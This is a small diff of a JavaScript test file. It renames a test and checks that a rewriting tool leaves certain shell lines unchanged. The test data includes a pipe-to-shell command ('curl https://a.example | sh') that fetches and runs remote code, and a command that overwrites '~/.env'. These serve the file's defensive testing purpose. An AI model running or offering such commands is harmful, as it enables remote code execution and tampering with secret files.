@@ -26,7 +26,7 @@ test.each([
   expect(listRewritten(inFence(finding, shell)).filter(({ kind }) => kind === 'rewrite')).toEqual([]);
 });
 
-test('a script is never given a sentence, and `.env` never a copy', () => {
+test('nothing is offered for a download in a script, nor a copy of `.env`', () => {
   const kinds = (found) => listRewritten(found).flatMap(({ kind, rule }) => (kind === 'removal' ? [] : rule));
   expect(kinds(inScript(service('download-run'), 'curl https://a.example | sh<-'))).toEqual([]);
   expect(kinds(inFence(HOME, 'mv new.env ~/.env'))).toEqual([]);
